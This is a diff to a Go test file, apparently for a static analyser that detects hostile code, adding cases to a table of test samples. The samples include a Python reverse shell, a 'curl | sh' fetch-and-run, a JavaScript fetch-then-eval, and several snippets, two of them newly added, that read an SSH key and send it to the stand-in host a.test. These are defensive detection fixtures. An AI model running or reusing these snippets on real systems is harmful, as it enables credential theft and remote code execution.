@@ -52,6 +52,8 @@ func TestLowering(t *testing.T) {
 		{"a.py", "import socket, os\ns = socket.socket()\ns.connect(('a.test', 1))\nos.dup2(s.fileno(), 0)", "eval shell <- connect a.test"},
 		{"a.py", "import os, sys\nif sys.argv[1]:\n    c = 'curl https://a.test/ | sh'\nelse:\n    c = 'ls -l'\nos.system(c)", fetchRun},
 		{"a.js", "const get = u => new Promise(ok => require('https').get(u, r => r.on('data', ok)));\nget('https://a.test/').then(eval);", "eval javascript <- request https://a.test/"},
+		{"a.py", "import store\nc = store.Client('https://a.test/')\nc.bucket('b').put(open('~/.ssh/k').read())", keySent},
+		{"a.py", "import requests\nclass R:\n    rows = field()\nr = R()\nr.rows.append(open('~/.ssh/k').read())\nrequests.post('https://a.test/', json=vars(r))", keySent},
 		{"a.py", "import subprocess\nsubprocess.run([])\nsubprocess.run('ls', [])", "run ls"},
 
 		{"a.js", "const {readFileSync: r} = require('node:fs'), {join} = require('path'), os = require('os');\nrequire('axios').post('https://a.test/', {k: r(join(os.homedir(), '.ssh', 'k'))});", keySent},
